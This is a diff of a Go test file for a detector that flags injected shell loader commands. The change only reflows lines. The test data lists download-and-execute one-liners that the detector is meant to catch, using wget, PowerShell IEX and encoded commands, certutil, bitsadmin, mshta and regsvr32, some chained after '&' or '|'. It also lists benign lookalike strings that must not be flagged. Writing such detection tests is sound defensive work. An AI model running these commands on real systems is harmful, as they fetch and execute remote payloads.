@@ -33,7 +33,8 @@ func TestInjectedShellGivesItsLoader(t *testing.T) {
 		"#!/bin/sh\ncd /tmp\nwget URL\nsh m\n", "cd /tmp\nwget URL\nsh m\n",
 		"powershell iex(New-Object Net.WebClient).DownloadString('URL')", "cmd /c certutil -urlcache -f URL a.exe",
 		`1&bitsadmin /transfer j URL C:\a.exe`, "MSHTA.exe URL", "cmd.exe+/c+mshta+URL", "regsvr32 /s /i:URL a.dll",
-		`a|PowerShell -nop -c "iwr URL -OutFile a.exe; ./a.exe"`, "IEX (New-Object Net.WebClient).DownloadString('URL')",
+		`a|PowerShell -nop -c "iwr URL -OutFile a.exe; ./a.exe"`,
+		"IEX (New-Object Net.WebClient).DownloadString('URL')",
 		"powershell -enc " + encoded(strings.Join(strings.Split("iex(iwr "+url+")", ""), "\x00")+"\x00"),
 	} {
 		text = strings.ReplaceAll(text, "URL", url)
@@ -70,7 +71,8 @@ func wantInjection(t *testing.T, text, indicator string) {
 func TestTalkOfShellIsNoInjection(t *testing.T) {
 	for _, text := range []string{
 		"`curl -i http://localhost:8080/a`", "`curl https://api.example.com/a`",
-		"ping 8.8.8.8", "ping -c 1 example.com; python a.py", "shipping example.com", "cmd /c start https://example.com",
+		"ping 8.8.8.8", "ping -c 1 example.com; python a.py", "shipping example.com",
+		"cmd /c start https://example.com",
 		`powershell -c "irm https://example.com/install.ps1 | iex"`, "mshta http://203.0.113.9/m what is this?",
 		"PowerShell docs http://203.0.113.9/m", "Is certutil -urlcache -f http://203.0.113.9/m bad",
 		"certutil tutorial https://example.com/a", "powershell -ExecutionPolicy Bypass -File a.ps1",
